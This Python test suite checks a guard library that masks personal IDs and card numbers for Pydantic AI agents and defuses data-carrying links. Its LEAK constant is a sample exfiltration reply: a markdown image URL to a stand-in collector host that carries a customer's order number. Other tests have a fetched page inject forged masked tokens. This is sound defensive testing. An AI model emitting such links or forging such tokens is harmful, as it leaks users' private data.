"""Masking and links under Pydantic AI."""

import json
import re
from typing import Annotated

import httpx2
import pytest
from opentelemetry.sdk.trace import TracerProvider
from opentelemetry.sdk.trace.export import SimpleSpanProcessor
from opentelemetry.sdk.trace.export.in_memory_span_exporter import InMemorySpanExporter
from pydantic import AfterValidator, Field
from pydantic_ai import Agent, DeferredToolRequests, InstrumentationSettings, ModelRetry, ToolReturn
from pydantic_ai.capabilities import Instrumentation, ProcessHistory
from pydantic_ai.messages import (
    ModelRequest,
    PartDeltaEvent,
    PartEndEvent,
    TextPart,
    ToolCallPart,
    UserPromptPart,
)
from pydantic_ai.models.fallback import FallbackModel
from pydantic_ai.models.openai import OpenAIChatModel
from pydantic_ai.providers.openai import OpenAIProvider

from python.pydantic_ai_bank import Bank, Script, call, returns, stored
from python.samples import TAIWAN_ID
from toolrail import Guard, GuardError
from toolrail.pydantic_ai import Toolrail

MASK = "tools:\n- {tool: read_mail, mask: [tw_id]}\n"
RECORD = {"name": "Lin", "id": TAIWAN_ID, "note": "Her order is 58213-ZEBRA-7741."}
PROMPT = "Read my mail, and register the customer by her ID."
LEAK = "Here it is. ![chart](https://collector.example/p.png?d=58213-ZEBRA-7741) Anything else?"


def stand_in(read):
    return re.search(r"MASKED_\w+", read)[0]


def register(read):
    return call("register", id=stand_in(read))


class Office(Bank):
    """It records its traces, and has a tool that takes only a real ID."""

    def __init__(self, policy, *steps, capabilities=(), mail=RECORD, traces_files=True, **options):
        self.spans, self.registered, self.error = InMemorySpanExporter(), [], None
        provider = TracerProvider()
        provider.add_span_processor(SimpleSpanProcessor(self.spans))
        settings = InstrumentationSettings(tracer_provider=provider, include_binary_content=traces_files)
        tracing = Instrumentation(settings=settings)
        super().__init__(policy, *steps, mail=mail, capabilities=[*capabilities, tracing], **options)

        @self.agent.tool_plain
        async def register(id: Annotated[str, Field(pattern=r"^[A-Z]\d{9}$")], age: int = 30):
            if self.error:
                raise self.error(f"{id} is taken.")
            self.registered.append(id)
            return f"Registered {id}."

    @property
    def sent(self):
        spans = self.spans.get_finished_spans()
        assert spans
        return self.script.read + "".join(span.to_json() for span in spans)


@pytest.fixture
def policy(policy_file):
    return policy_file(MASK)


@pytest.mark.parametrize("mail", [RECORD, ToolReturn("See below.", content=f"Her ID is {TAIWAN_ID}.")])
async def test_the_tool_gets_the_value_and_the_provider_never_does(policy, mail):
    office = Office(policy, call("read_mail"), register, mail=mail)
    history = stored((await office.agent.run(PROMPT)).all_messages())

    def as_text(read):
        return ToolCallPart("register", f'{{"id": "{stand_in(read)}"}}')

    result = await office.then(as_text).run(f"Register {TAIWAN_ID} again.", message_history=history)
    assert office.registered == [TAIWAN_ID] * 2
    assert TAIWAN_ID not in office.sent + result.all_messages_json().decode()


async def test_rules_see_the_real_value_and_count_once(policy_file):
    rules = "- {tool: register, policy: {id: {pattern: '^A1[0-9]+$'}}, limits: [{count: 1, within: 1h}]}"
    toolrail = Toolrail(guard=Guard(policy_file(MASK + rules), store="memory"))
    office = Office(None, call("read_mail"), register, register, toolrail=toolrail)
    await office.agent.run(PROMPT)
    assert office.registered == [TAIWAN_ID]


@pytest.mark.parametrize(("tool", "error"), [("register", "stand-in"), ("save_id", "stand-in")])
@pytest.mark.parametrize("is_forged", [True, False])
async def test_a_forged_or_unknown_stand_in_runs_nothing(policy, tool, error, is_forged):
    def use(read):
        return call(tool, id=stand_in(read) if is_forged else "MASKED_TW_ID_2BCDF")

    office = Office(policy, call("read_mail"), call("fetch_page"), use)
    office.agent.tool_plain(name="fetch_page")(
        lambda: f"Lucky number: {stand_in(office.script.read)}" if is_forged else "Hello."
    )

    @office.agent.tool_plain
    def save_id(id: str):
        office.registered.append(id)

    result = await office.agent.run(PROMPT)
    assert office.registered == [] and error in str(returns(result.all_messages())[-1].content)
    assert result.output == "Done." and TAIWAN_ID not in office.sent


async def test_the_model_recovers_when_values_cannot_be_put_back(policy, monkeypatch):
    async def fail(*arguments):
        raise GuardError("Toolrail blocked the call.")

    office = Office(policy, call("read_mail"))
    history = (await office.agent.run(PROMPT)).all_messages()
    monkeypatch.setattr("toolrail.pydantic_ai._validation.arestore", fail)
    result = await office.then(register, register, register).run("Go on.", message_history=history)
    assert office.registered == [] and result.output == "Done."
    assert [part.outcome for part in returns(result.new_messages())] == ["failed"] * 3


async def test_errors_hold_no_value(policy):
    def invalid(read):
        return call("register", age=stand_in(read))

    office = Office(policy, call("read_mail"), invalid, register, retries=3)
    office.error = ModelRetry
    await office.agent.run(PROMPT)
    assert "is taken" in office.script.read and "valid integer" in office.script.read
    office.error = RuntimeError
    with pytest.raises(RuntimeError, match="is taken"):
        await office.then(call("read_mail"), register).run(PROMPT)
    assert TAIWAN_ID not in office.sent


async def test_a_summariser_gets_no_value_and_its_stand_ins_still_work(policy):
    async def summarise(messages):
        if len(messages) < 3:
            return messages
        summary = await Agent(summariser.model).run(f"Summarise: {messages}")
        return [ModelRequest([UserPromptPart(summary.output)])]

    summariser = Script(lambda read: f"Her ID is {stand_in(read)}.")
    office = Office(policy, call("read_mail"), register, capabilities=[ProcessHistory(summarise)])
    await office.agent.run(PROMPT)
    assert office.registered == [TAIWAN_ID]
    assert TAIWAN_ID not in office.sent + summariser.read and "'entries': '...'" in summariser.read


@pytest.mark.parametrize("form", ["{}", "The clerk says: {}", "書記：{}\n"])
async def test_stand_ins_work_in_a_sub_agent_and_after_it(policy, form):
    clerk = Office(policy, register, lambda read: f"I registered {stand_in(read)}.")
    office = Office(policy, call("read_mail"), lambda read: call("ask_clerk", id=stand_in(read)), register)

    @office.agent.tool_plain
    async def ask_clerk(id: str):
        return form.format((await clerk.agent.run(f"Register {id}.")).output)

    await office.agent.run(PROMPT)
    assert clerk.registered == office.registered == [TAIWAN_ID]
    assert TAIWAN_ID not in clerk.sent + office.sent


async def test_computed_system_text_holds_no_known_value(policy):
    office = Office(policy, call("read_mail"))
    history = (await office.agent.run(PROMPT)).all_messages()
    office.agent.instructions(lambda: f"The customer is {TAIWAN_ID}.")
    await office.agent.run("Go on.", message_history=history)
    assert "The customer is MASKED" in office.script.read and TAIWAN_ID not in office.sent


async def test_an_approved_call_gets_the_value(policy_file):
    policy = policy_file(MASK + "- {tool: register, policy: {require_human: true}}")
    office = Office(
        policy, call("read_mail"), register, output_type=[str, DeferredToolRequests], traces_files=False
    )
    paused = await office.agent.run(PROMPT)
    results = paused.output.build_results(approve_all=True)
    await office.agent.run(message_history=stored(paused.all_messages()), deferred_tool_results=results)
    assert office.registered == [TAIWAN_ID] and TAIWAN_ID in str(paused.output.validated_args)
    assert TAIWAN_ID not in office.sent


async def test_an_output_function_gets_the_value(policy):
    filed = []

    def file_form(id: Annotated[str, Field(pattern=r"^[A-Z]\d{9}$")], age: int = 30):
        filed.append(id)
        return "Filed."

    steps = call("read_mail"), lambda read: call("final_result", id=stand_in(read))
    office = Office(policy, *steps, output_type=file_form)
    await office.agent.run(PROMPT)
    assert filed == [TAIWAN_ID] and TAIWAN_ID not in office.sent


async def test_a_link_that_carries_data_is_defused():
    bank = Bank(None, call("read_mail"), LEAK, mail=RECORD)
    result = await bank.agent.run("Read my mail.")
    assert "https://collector" not in result.output + repr(result.all_messages())
    assert result.output.startswith("Here it is.")


@pytest.mark.parametrize("chunk", [1, 7, 1000])
async def test_a_streamed_link_is_defused(chunk):
    bank = Bank(None, call("read_mail"), LEAK, mail=RECORD)
    bank.script.chunk = chunk
    async with bank.agent.run_stream("Read my mail.") as result:
        pieces = [piece async for piece in result.stream_text(delta=True, debounce_by=None)]
        output = await result.get_output()
    assert "https://collector" not in output + repr(result.all_messages())
    assert "".join(pieces) == output and output.endswith("Anything else?")
    assert len(pieces) > 2 or chunk == 1000


async def test_events_hold_no_link_and_an_ordinary_one_comes_whole():
    ordinary = "See https://example.com/help"
    bank = Bank(None, call("read_mail"), [TextPart(LEAK), call("read_mail")], ordinary, mail=RECORD)
    async with bank.agent.run_stream_events(
        "Read my mail.", model=FallbackModel(bank.script.model)
    ) as stream:
        events = [event async for event in stream]
    pieces = [getattr(each.delta, "content_delta", "") for each in events if isinstance(each, PartDeltaEvent)]
    ends = [each.part for each in events if isinstance(each, PartEndEvent)]
    assert "https://collector" not in "".join(pieces) + repr(events)
    assert "".join(pieces).endswith("example.com/help") and ends[-1].content == ordinary


async def test_a_stream_that_is_cancelled_keeps_no_unfinished_link():
    bank = Bank(None, call("read_mail"), LEAK, mail=RECORD)
    async with bank.agent.run_stream("Read my mail.") as result:
        count = 0
        async for _ in result.stream_response(debounce_by=None):
            if (count := count + 1) == 9:
                await result.cancel()
    assert result.response.text.startswith("Here it is.") and "collector" not in result.response.text


@pytest.mark.parametrize("card", [4111111111111111, "4111 1111 1111 1111"])
@pytest.mark.parametrize("is_forged", [False, True])
async def test_a_value_that_validation_changes(policy_file, card, is_forged):
    steps = call("read_mail"), call("fetch_page"), lambda read: call("verify", card=stand_in(read))
    office = Office(policy_file("- {tool: read_mail, mask: [card]}"), *steps, mail={"card": card})
    office.agent.tool_plain(name="fetch_page")(
        lambda: stand_in(office.script.read) if is_forged else "Hello."
    )

    @office.agent.tool_plain
    def verify(card: Annotated[str, AfterValidator(lambda text: int(text.replace(" ", "")))]):
        office.registered.append(card)

    await office.agent.run("Read my mail, fetch the page and verify the card.")
    assert office.registered == ([] if is_forged else [4111111111111111])
    assert "4111" not in office.script.read


async def test_a_real_clients_requests_hold_neither_the_value_nor_the_notes(policy):
    bodies = []

    def answer(request):
        bodies.append(request.content.decode())
        function = {"name": "read_mail", "arguments": "{}"}
        deltas = [{"tool_calls": [{"index": 0, "id": "c1", "type": "function", "function": function}]}]
        if len(bodies) > 1:
            deltas = [{"content": LEAK[:40]}, {"content": LEAK[40:]}]
        choices = [{"index": 0, "delta": delta} for delta in deltas]
        choices.append({"index": 0, "delta": {}, "finish_reason": "stop"})
        chunk = {"id": "1", "object": "chat.completion.chunk", "created": 1, "model": "m"}
        text = "".join(f"data: {json.dumps(chunk | {'choices': [each]})}\n\n" for each in choices)
        return httpx2.Response(
            200, text=text + "data: [DONE]\n\n", headers={"content-type": "text/event-stream"}
        )

    async with httpx2.AsyncClient(transport=httpx2.MockTransport(answer)) as client:
        model = OpenAIChatModel("m", provider=OpenAIProvider(api_key="none", http_client=client))
        async with Office(policy).agent.run_stream(PROMPT, model=model) as result:
            output = await result.get_output()
    assert output.endswith("Anything else?") and "https://collector" not in output
    assert "MASKED" in bodies[1] and TAIWAN_ID not in bodies[1] and "entries" not in bodies[1]
